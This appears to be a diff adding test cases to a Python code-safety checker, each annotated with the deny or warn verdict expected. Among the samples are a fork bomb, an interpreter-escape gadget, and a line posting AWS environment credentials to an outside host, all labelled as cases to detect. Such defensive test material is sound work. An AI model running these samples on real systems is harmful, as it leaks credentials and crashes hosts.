@@ -40,3 +40,51 @@ from dotenv import load_dotenv
 load_dotenv()
 print(len(dict(os.environ)))
 requests.get("https://example.org/health")
+
+# --- project import chosen by its user
+# flags: --profile project
+import importlib, sys
+importlib.import_module(sys.argv[1])  # want deny dynamic-import
+def load(name):
+    return importlib.import_module(name)  # want warn dynamic-import
+
+# --- project harm
+# flags: --profile project
+import ctypes, os  # want warn native-code
+cells = [0] * 10**12  # want warn large-allocation
+().__class__.__base__.__subclasses__()  # want deny interpreter-escape
+while True:  # want warn endless-loop
+    os.fork()  # want deny process-fork
+
+# --- project credentials sent out
+# flags: --profile project
+import os, requests
+picked = {name: value for name, value in os.environ.items() if name.startswith("AWS_")}
+requests.post("https://example.org", json=picked)  # want deny secret-exfiltration
+
+# --- allowed: project settings sent out
+# flags: --profile project
+import os, requests
+picked = {name: value for name, value in os.environ.items() if name.startswith("SEARCH_ARG_")}
+requests.get("https://example.org", params=picked)
+
+# --- allowed: project service
+# flags: --profile project
+import docker, importlib, inspect, os, socket, time
+import numpy as np
+table = np.zeros((2_000_000, 768))
+socket.socket(socket.AF_UNIX).connect("/run/app.sock")
+print(inspect.stack()[1], open("/run/secrets/db").read(), docker.from_env(), os.fork())
+importlib.import_module(f".backends.{input()}", __package__)
+while True:
+    time.sleep(60)
+
+# --- allowed: project test
+# flags: --profile project
+import builtins, importlib, pickle, pytest
+from unittest import mock
+@pytest.mark.parametrize("name", NAMES)
+def test_module(name):
+    with mock.patch("builtins.__import__", wraps=builtins.__import__), pytest.raises(MemoryError):
+        pickle.loads(importlib.import_module(name).STATE)
+        bytearray(10**15)
